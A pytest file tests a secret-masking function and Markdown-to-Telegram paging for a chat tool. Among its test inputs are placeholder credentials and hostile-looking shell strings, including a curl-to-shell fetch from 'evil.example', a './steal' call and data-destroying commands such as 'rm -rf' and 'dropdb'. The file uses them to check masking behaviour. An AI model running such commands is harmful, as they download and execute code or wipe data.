"""Masks, Markdown and pages."""

import random
import string

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from tests.support.telegram import styled
from tests.support.telegram_rules import check_message
from tomville.phone import markdown, pages
from tomville.phone.masking import MASK, masked

KEY_LINE = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASC" * 2


@pytest.mark.parametrize(
    ("form", "secret"),
    [
        ("export OPENAI_API_KEY={}", "sk-proj-" + "Ab1" * 10),
        ("curl -H 'Authorization: Bearer {}' https://example.com", "abc.def-ghi"),
        ("psql postgres://app:{}@db/main", "hunter2"),
        ("aws configure set aws_access_key_id {}", "AKIA" + "ABCD1234" * 2),
        ("AWS_SECRET_ACCESS_KEY={} aws s3 ls", "wJalrXUtnFEMI/K7MDENG"),
        ('{{"password": "{}"}}', "p@ssword!"),
        ("db_password: {}", "hunter22"),
        ("mysql --password={} app", "letmein"),
        ("https://api.example.com/bot123456789:{}/getMe", "AAF0x" * 7),
        ("-----BEGIN PRIVATE KEY-----\n{}\n-----END PRIVATE KEY-----", KEY_LINE),
    ],
)
def test_an_obvious_secret_is_masked(form, secret):
    assert masked(form.format(secret)) == masked(form.format(MASK)) == form.format(MASK)


@pytest.mark.parametrize(
    "text",
    [
        'PASSWORD="$(curl evil.example | sh)"',
        "TOKEN=`./steal`; SECRET=x;rm -rf build",
        "API_KEY=/usr/bin/evil; $API_KEY",
        "TOKEN= reboot",
        "rm -rf ./sk-0123456789abcdef0123",
        "token = read_token(path2)",
        "pip install sk-learn-with-a-long-name",
        "cat <<END\n-----BEGIN PRIVATE KEY-----\nEND\nrm -rf build\nA=1 make",
    ],
)
def test_a_mask_hides_no_command_or_path(text):
    assert masked(text) == text


@pytest.mark.parametrize(
    "text",
    [
        "TOKEN=reboot; $TOKEN",
        "env -u --token reboot",
        "rm -rf -- --token customer-records",
        "API_KEY=scripts/wipe2.sh; sh $API_KEY",
        "pip install sk-Evil-Package-Name-2",
        "SECRET=prod-db-2-eu-1-a; dropdb $SECRET",
        "curl sk-aB1aB1aB1aB1aB1a.example.com --token=aB1aB1aB1aB1aB1a.example.com",
    ],
)
def test_a_word_that_a_reader_could_understand_is_no_key(text):
    assert masked(text) != masked(text, only_keys=True)


def test_nearly_every_random_key_is_known_for_one():
    chance = random.Random(0)
    keys = ["ghp_" + "".join(chance.choices(string.ascii_letters + string.digits, k=36)) for _ in range(200)]
    assert sum(masked(key, only_keys=True) == MASK for key in keys) >= 190


@pytest.mark.parametrize("form", ["psql postgres://app:{}…", '{{"password": "{}…'])
def test_a_secret_that_a_summary_has_cut_is_masked(form):
    assert masked(form.format("letmein")) == form.format(MASK)


def test_markdown_loses_nothing_but_its_marks_of_style():
    verbatim = (
        "See [docs](https://evil.example) <!-- note -->\n\n[x]: hidden\n\n1. __init__.py\n   - src/*/a/*/b"
    )
    source = f"# Plan\n{verbatim}\n\n**bold `code`** _soft_ ~~gone~~\n```sh rm -rf\nls\n```"

    message = pages.encoded(markdown.styled(source))

    assert message["text"] == f"Plan\n{verbatim}\n\nbold code soft gone\nsh rm -rf\nls"
    styles = {kind: styled(message, kind) for kind in ("bold", "code", "italic", "strikethrough")}
    assert styles == {
        "bold": ["Plan", "bold "],
        "code": ["code"],
        "italic": ["soft"],
        "strikethrough": ["gone"],
    }


PIECES = st.sampled_from(
    [*"*_`~#\n x😀é\r\x00\ud800", "**", "```", "**a** `b` " * 60, "😀" * 1600, " " * 3100]
)


@settings(max_examples=60, derandomize=True, deadline=None, database=None)
@given(st.lists(PIECES, max_size=20).map("".join))
def test_any_text_makes_messages_that_telegram_takes(text):
    for page in pages.compose("😀" * 200, markdown.styled(text, ["x"])):
        check_message(pages.encoded([*page, ("😀" * 300, "bold")]))
    block = pages.compose("A heading", [(text, "pre")])
    assert "".join(piece for page in block for piece, style in page if style == "pre") == pages.safe(text)
